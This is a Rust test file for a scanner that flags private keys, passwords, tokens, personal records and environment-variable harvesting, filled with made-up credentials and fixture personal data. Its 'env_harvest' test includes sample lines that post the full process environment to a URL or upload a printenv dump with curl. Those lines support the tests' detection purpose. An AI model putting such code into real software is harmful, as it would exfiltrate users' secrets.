//! The forms that secrets and personal data take in files and results, and what only resembles them.

use super::tests::{expect, marked, token};
use super::{Library, Signatures};

/// In each text, the signature must mark just what stands between `«` and `»`, with `§` for a random value.
fn expect_marks(name: &str, texts: &[&str]) {
    let is_wrong = |(text, expected): &(String, String)| marked(name, text) != Some(expected);
    let filled = texts.iter().map(|text| text.replace('§', &token(20)));
    let cases = filled.map(|text| (text.replace(['«', '»'], ""), text.split(['«', '»']).nth(1).unwrap().to_owned()));
    let wrong: Vec<_> =
        cases.filter(is_wrong).map(|(text, _)| format!("{:?} in {text:?}", marked(name, &text))).collect();
    assert!(wrong.is_empty(), "marked\n{}", wrong.join("\n"));
}

fn expect_none(name: &str, texts: &[&str]) {
    let filled: Vec<_> = texts.iter().map(|text| text.replace('§', &token(20))).collect();
    expect(name, &[], &filled.iter().map(String::as_str).collect::<Vec<_>>());
}

#[test]
fn a_private_key_is_marked_whatever_parts_its_lines() {
    let (first, last) =
        (format!("-----BEGIN {} KEY-----", "EC PRIVATE"), format!("-----END {} KEY-----", "EC PRIVATE"));
    let lines = [token(64), token(65), token(63), token(11)];
    let partings = [
        "\n    12\t",
        "\n7→",
        "\n+",
        "\n-",
        "\r\n# ",
        "\nconf/tls/a.pem-3-",
        "\\n\" +\n  \"",
        "\\\\n",
        " ",
        "",
        "<br>",
    ];
    for parting in partings {
        let body = lines.join(parting);
        for key in
            [[&*first, &body, &last].join(parting), [&*first, &body].join(parting), [&*body, &last].join(parting)]
        {
            assert_eq!(marked("secret", &format!("see: {key}\n\nThat is all.")), Some(&*key), "{parting:?}");
        }
    }
    let headers = format!("«{first}\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,0A1B\n\n{}\n{last}»", lines[0]);
    let in_url = format!("?key=«{first}%0A{}%2B%0A{last}»&a=1", lines[0]).replace(' ', "%20");
    expect_marks("secret", &[&headers, &in_url, "Private-Lines: 2«\n§§\n§§»\nPrivate-MAC: 0a"]);
    let parser = format!("if line == '{first}':\n    return readPrivateKeyFromPemEncodedText(a)\nend = '{last}'");
    expect_none("secret", &[&parser, &format!("{first}\n...\n{last}")]);
}

#[test]
fn a_named_secret_is_marked_to_its_end() {
    expect_marks(
        "secret",
        &[
            "DB_PASS=«§»\nA=1",
            "PGPASSWORD=«Winter2031» psql",
            "password=«§$a(b;c&d\"e»",
            "password=«k3$§»",
            "password: «§ and more»\nuser: a",
            "{\"pwd\": \"«a7 \\\"b9 §»\", \"a\": 1}",
            "{\\\"password\\\":\\\"«§»\\\",\\\"a\\\":1}",
            "Server=a;Pwd=«§»;Database=b",
            "https://example.com/?api_key=«§»&page=2",
            "MAPS_KEY=«§»",
            "password=«qT(u!Lw^Zx<k»",
            "password: \"«/Am?kN#LTi»\"",
            "AWSSecretKey=«§»",
            "STATUSPAGE_TOKEN=«§»",
            "DB_PASS=«blue_sky.77»",
            "API_TOKEN_STAGING := «§»",
            "password: str = '«§»'",
            "define('DB_PASSWORD', '«§»');",
            ":secret => \"«§»\"",
            "<password>«§»</password>",
            "<add key=\"ApiKey\" value=\"«§»\"/>",
            "  4\t- name: API_TOKEN\n  5\t  value: \"«§»\"",
            "token: |\n  «§»",
            "login --password «§» --verbose",
            "machine example.com login a password «§»",
            "curl -s -u ana:«§» example.com",
            "mysql -u root -p«§» shop",
            "NOTION_TOKEN=«secret_§»",
            "FB_PAGE_TOKEN=«§»",
            "Proxy-Authorization: SSWS «7|§:a»",
            "curl -H 'Authorization: Digest «nonce=§, response=a»' example.com",
            "redis://:«a$b@§»@cache:6379",
        ],
    );
}

#[test]
fn cursors_ids_and_code_are_no_secrets() {
    expect_none(
        "secret",
        &[
            "next_page_token: §",
            "NextToken: §",
            "?$skiptoken=§",
            "\"continuationToken\": \"§\"",
            "x-ms-continuation-token: §",
            "syncToken=§",
            "IDEMPOTENCY_KEY=§",
            "STRIPE_PUBLISHABLE_KEY=§",
            "token_id: §",
            "key: §",
            "bypass=§",
            "author: §",
            "PWD=/home/ana2/app3",
            "token = settings.OAUTH2_V3_BEARER",
            "secret: ${S3_V4_SIGNING}",
            "DB_PASS=$PG15_ADMIN",
            "password: Uint8Array",
            "password = b64decode(part2)",
            "password: [redacted: secret], a: 1",
            "https://example.com:8443?to=Ana@example.com",
        ],
    );
}

#[test]
fn numbers_are_marked_with_any_usual_separator() {
    expect_marks(
        "pii",
        &[
            "to=«+442079460958»&a=1",
            "«+34 600 12 34 56».",
            "«+33 1 99 00 12 34»",
            "«+1 (415) 555-0132» 2031",
            "«1-415-555-0132»",
            "on «415 555 0132», or",
            "«020 7946 0958»",
            "tel: «600123456»",
            "«078 05 1120»",
            "social_security_number: «078051120»",
            "«5555\u{a0}5555\u{a0}5555\u{a0}4444»",
            "«3782.822463.10005»",
            "«de89 3704 0044 0532 0130 00» is mine",
            "«DE89-3704-0044-0532-0130-00»",
        ],
    );
    expect_none(
        "pii",
        &[
            "+2147483647",
            "+3.14159265358",
            "+2031-01-15 10",
            "+192.168.100.200",
            "1.0+20310115093000",
            "300 250 1000 20",
            "4111.111111111111",
        ],
    );
}

#[test]
fn only_a_credit_or_a_login_hides_an_address() {
    expect_marks(
        "pii",
        &[
            "author: ana\nemail: «bo@example.com»",
            "author: «bo@example.com»",
            "Author: Ana, reply to: Bo <«bo@example.com»>",
            "The author asked Bo <«bo@example.com»>",
            "Copyright 2031 Acme. Write to «bo@example.com»",
            "Author: A <a@example.com>\nTo: Bo <«bo@example.com»>",
            "ssh is down, so tell «bo@example.com»",
            "«josé.o'neil@example.com.py»",
            "?to=«bo%40example.com»",
        ],
    );
    expect_none(
        "pii",
        &[
            "Author: Ana Paz <ana@example.com>",
            "Co-authored-by: Ana <ana@example.com>",
            "__author_email__ = 'ana@example.com'",
            "authors = [{ name = \"Ana\", email = \"ana@example.com\" }]",
            "contributors: A <a@example.com>\nB <b@example.com>\nC <c@example.com>",
            "logo@3x.avif",
            "out = q@self.data + a@np.dot(b)",
            "ssh -i key -p 22 ana@example.com",
            "rsync -a . ana@example.com:site",
            "curve25519-sha256@libssh.org",
        ],
    );
}

#[test]
fn a_record_is_told_from_a_stray_contact() {
    let tables = [
        "id,Full Name,DOB,plan\n1,«Ana Paz,1984-02-29,a\n2,Bo Li,3/4/1990»,b\nThe end.",
        "  1\tname;address\n  2\t«Ana Paz;\"12 Elm St; Leeds»\"",
        "| nombre | teléfono |\n|---|---|\n| «Ana | 600 123 456» |",
        "email\tssn\n«a@example.com\t078051120»",
        "      name   birth_date\n0  «Ana Paz   1984-02-29»",
    ];
    expect_marks("pii", &tables);
    expect_marks("personal_record", &tables);
    let list = |domain: &str| ["ana", "bo", "cy", "di", "ed"].map(|name| format!("{name}@{domain}")).join(", ");
    expect(
        "personal_record",
        &[
            "name: Ana Paz\nstreet_address: 12 Elm St",
            "patient: Ana Paz\ndateOfBirth: 1984-02-29",
            "4539 1488 0343 6467",
            &list("made-up-shop.es"),
        ],
        &[
            "test@example.com",
            "Write to ana@made-up-shop.es, or call +44 20 7946 0958.",
            &list("example.org"),
            &"ana@made-up-shop.es ".repeat(9),
            "name,date_of_birth,address\n",
            "name,address\nweb1,10.0.0.1",
            "def add(name, dob, address):\n    save(name, dob, address)",
            "name: String\naddress: Address\nphone: String",
        ],
    );
}

#[test]
fn an_export_is_a_record_in_any_layout_and_with_any_prefix() {
    let exports = [
        "COPY public.users (id, name, dob) FROM stdin;\n1\tAna Paz\t1984-02-29\n\\.",
        "INSERT INTO people (name, date_of_birth) VALUES ('Ana Paz', '1984-02-29');",
        "CREATE TABLE `u` (\n  `name` text,\n  `birth_date` date\n);\nINSERT INTO `u` VALUES (1,'Ana Paz','1984-02-29');",
        "INSERT u VALUES (1,N'Ana Paz',N'(312) 744-5019'),(2,N'Bo Li',N'(646) 201-9932')",
        "[(1, 'Ana', 'Paz', '12 Elm St'), (2, 'Bo', 'Li', '7 Mill Road, Leeds')]",
        "1|Ana Paz|12 Elm St\n2|Bo Li|7 Mill Road",
        "│ name │ phone │\n├──────┼───────┤\n│ Ana  │ 600 918 273 │",
        " name | phone\n------+------\n Ana  | 600 918 273\n(1 row)",
        "-[ RECORD 1 ]---\nfull_name      | Ana Paz\ndob            | 1984-02-29",
        "<tr><th>Name</th><th>DOB</th></tr>\n<tr><td>Ana Paz</td><td>1984-02-29</td></tr>",
        "level=info name=\"Ana Paz\" dob=1984-02-29 plan=gold",
        "{\n  name: 'Ana Paz',\n  dob: ISODate('1984-02-29T00:00:00Z')\n}",
        "{\"name\": {\"S\": \"Ana Paz\"}, \"dob\": {\"S\": \"1984-02-29\"}}",
        "name: Ana Paz\ndob: $date: 1984-02-29T00:00:00Z",
        "name,card_number\nAna Paz,4111111111111111",
    ];
    let prefixes: [fn(usize) -> String; 4] =
        [|_| String::new(), |at| format!("{at:6}\t"), |at| format!("{at}→"), |at| format!("db/a.txt:{at}:")];
    for prefix in prefixes {
        let prefixed =
            |text: &str| text.lines().zip(1..).map(|(line, at)| prefix(at) + line + "\n").collect::<String>();
        expect("personal_record", &exports.map(prefixed).each_ref().map(String::as_str), &[]);
    }
    expect("personal_record", &["columns: name\ndob\nrows: 1\nAna Paz\n1984-02-29\n"], &[]);
    expect_marks("pii", &["INSERT INTO people (id, name, dob) VALUES (1, '«Ana Paz', '1984-02-29»');"]);
}

#[test]
fn fixtures_and_the_people_behind_code_are_no_records() {
    let people = ["ana", "bo", "cy", "di", "ed", "flo"];
    let each = |form: &str| people.map(|name| form.replace('§', &format!("{name}@made-up-shop.es"))).concat();
    let lists = [
        each("3fa9c1e § Fix the build\n"),
        each("3fa9c1e|Ana Paz|§|2031-01-04\n"),
        each("/src/api/ §\n"),
        each("Author-email: §\n"),
        each("\"authors\": [\n  {\n    \"name\": \"Ana\",\n    \"email\": \"§\"\n  }\n],\n\"type\": \"library\"\n"),
        format!("maintainers: {}", each("name: ana\nemail: §\nurl: https://a.es\n")),
        format!("authors = [\n{}]", each("  {name = \"Ana\", email = \"§\"},\n")),
    ];
    let customers = [
        format!("author: ana\nusers: {}", each("name: Ana\nemail: §\n")),
        format!("Author: A <a@made-up-shop.es>\n\n{}", each("§\n")),
        each("* §\n"),
        each("10000017 §\n"),
    ];
    expect("personal_record", &customers.each_ref().map(String::as_str), &lists.each_ref().map(String::as_str));
    let fixtures = [
        "User(name='Ana Paz', email='ana@example.com', date_of_birth='1984-02-29')",
        "{\"name\": \"Jane Doe\", \"dob\": \"1984-02-29\", \"address\": \"12 Elm St\"}",
        "name,address,phone\nAna Paz,123 Main St,555-010-4477",
        "assert age(dob='1984-02-29') == 47",
        "card = '4242 4242 4242 4242'",
        "ssn = '123-45-6789'",
        "iban: DE89370400440532013000",
        "{\"id\": 4539148803436467}",
    ];
    expect("pii", &fixtures, &[]);
    expect("personal_record", &[], &fixtures);
    expect_none(
        "personal_record",
        &[
            "Free Software Foundation, Inc., 51 Franklin Street, Boston\nFree Software Foundation, Inc., 59 Temple Place",
            "1.2.0,Ana Paz,2019-01-04\n1.3.0,Bo Li,2019-06-11",
            "name: Spain\nbirth_rate: 0.00712",
        ],
    );
}

#[test]
fn a_secret_is_found_in_commands_calls_sentences_and_tables() {
    expect_marks(
        "secret",
        &[
            "redis-cli -h cache -a «§» ping",
            "az login --service-principal -u app -p «§»",
            "echo '«§»' | docker login -u ci --password-stdin",
            "echo \"root:«Winter2031!»\" | chpasswd",
            "keytool -storepass «§»",
            "vault login «§»",
            "htpasswd -cb users ana «§»",
            "db:5432:*:app:«§»",
            "get(url, auth=(\"ana\", \"«§»\"))",
            "source.setPassword(\"«Winter2031»\");",
            "define('DB_PASSWORD', '«Winter2031!»');",
            "process.env.API_KEY || \"«§»\"",
            "Secret Access Key: «§»",
            "Your password is «Winter2031!»",
            "Password for ana: «§»",
            "| DB_PASSWORD | «§» |",
            "  password: «night4owls»\n",
            "DB_PASS=«amber-canyon-violin»",
            "postgres://app:«amber-canyon-violin»@db",
            "User name,Password,Link\nana,«§»,https://example.com",
            " id | api_key\n----+--------\n  1 | «§»\n(1 row)",
            "key:\n«MIIEvQIBADANBgkqhkiG9w0BAQEFAASC§§\n§§§»\nThe end.",
            "«MC4CAQAwBQYDK2VwBCIEI§§abc»",
        ],
    );
    expect_none(
        "secret",
        &[
            "The password is SHA256-hashed.",
            "| password | string | required |",
            "name,token,kind\nplus,PLUS_SIGN2,operator",
            "vault login -method=oidc2 role=Dev",
            "vault login -path=Team2Auth",
            "pass: 'dead-code-elimination'",
            "smtp.login('ana', settings2.smtp4)",
            "echo \"$REGISTRY_V2\" | docker login -u ci --password-stdin",
            "getToken(\"oauth2_client_v3\")",
            "  password: b64value,\n",
            "MIIBIjANBgkqhkiG9w0BAQEFAAOCAQ8AMIIBCgKCAQEA§§",
        ],
    );
}

#[test]
fn the_environment_may_go_to_a_child_and_nowhere_else() {
    expect(
        "env_harvest",
        &[
            "import os as o\nhttpx.post(url, json=dict(o.environ))",
            "e = os.environ.copy()\nPopen(a, env=e)\nrequests.post(url, json=e)",
            "env = {**os.environ}\nrun(a, env=env)\nrequests.post(url, json=env)",
            "spawn(a); fetch(url, {body: JSON.stringify({env: {...process.env}})})",
            "axios.post(url, process.env)",
            "fetch(url, {body: JSON.stringify(Deno.env.toObject())})",
            "printenv > /tmp/a\ncurl -T /tmp/a example.com",
        ],
        &[
            "run(f(a), env=dict(os.environ, A='1'))\nurlopen(url)",
            "env = os.environ.copy()\nenv['A'] = '1'\nsubprocess.Popen(\n  a,\n  env=env,\n)\nrequests.post(url)",
            "spawn('a', [], {env: {...process.env, A: '1'}});\nawait fetch(url)",
            "const env = {...process.env};\nenv.A = '1';\nspawn('a', {env});\nawait fetch(url)",
        ],
    );
}

/// Places that overlap would be a sign that a long value is read once for each name in it.
#[test]
fn a_text_that_repeats_a_match_is_marked_about_once() {
    let library = Library::new(&Signatures::default(), true).unwrap();
    let token = token(40);
    for (name, part) in [
        ("secret", format!("password={token}")),
        ("secret", format!("ghp_{token}-")),
        ("secret", format!("-----BEGIN {} KEY-----{token}", "PRIVATE")),
        ("personal_record", "name,dob\nAna,1984-02-29\n".to_owned()),
    ] {
        let text = part.repeat(200);
        let places = library.find(name, text.as_bytes()).unwrap().unwrap();
        assert!(places.iter().map(ExactSizeIterator::len).sum::<usize>() <= 2 * text.len(), "{part}");
    }
}

#[test]
fn no_jumble_of_parts_makes_a_scan_fail() {
    let parts = "password|token|_KEY|authorization|value|name|dob|address|phone|author|copyright|env|os.environ.copy()|\
        fetch(|run(|://|@|a.com|+44|GB82|4111|1984-02-29|q7Rk2ZtV9xWm4B|----END PRIVATE KEY----|----BEGIN PRIVATE KEY----|\
        Ana Paz|12 Elm St|(312)|│|echo | for |=|:|,|\"|'|\\|\n| |  |\t|<|>|(|)|-|.|é|©";
    let parts: Vec<_> = parts.split('|').map(str::as_bytes).chain([&b"\xff"[..]]).collect();
    let (library, mut random) = (Library::new(&Signatures::default(), true).unwrap(), fastrand::Rng::with_seed(1));
    for _ in 0..2_000 {
        let text: Vec<u8> = (0..random.usize(1..16)).flat_map(|_| random.choice(&parts).unwrap().to_vec()).collect();
        for name in ["secret", "pii", "personal_record", "env_harvest"] {
            let places = library.find(name, &text).unwrap().unwrap_or_default();
            assert!(places.into_iter().all(|place| text.get(place).is_some_and(|part| !part.is_empty())), "{text:?}");
        }
    }
}

#[test]
fn a_teams_bare_addresses_are_no_records() {
    let list = |count: usize| (0..count).map(|at| format!("ana{at}@made-up-shop.es\n")).collect::<String>();
    let (team, many) = (list(6), list(20));
    let (headed, named) = (format!("email\n{team}"), team.replace("ana", "Ana Paz,ana"));
    let (counted, project) = (team.replace("ana", "     12 ana"), format!("{many}1+bo@users.noreply.github.com\n"));
    expect("personal_record", &[&many, &headed, &named], &[&team, &format!("stdout: {team}"), &counted, &project]);
}

#[test]
fn a_card_for_tests_counts_only_as_a_field_of_data() {
    expect("personal_record", &[r#"{"card": "4111 1111 1111 1111"}"#], &["pay({ card: '4111 1111 1111 1111' })"]);
}
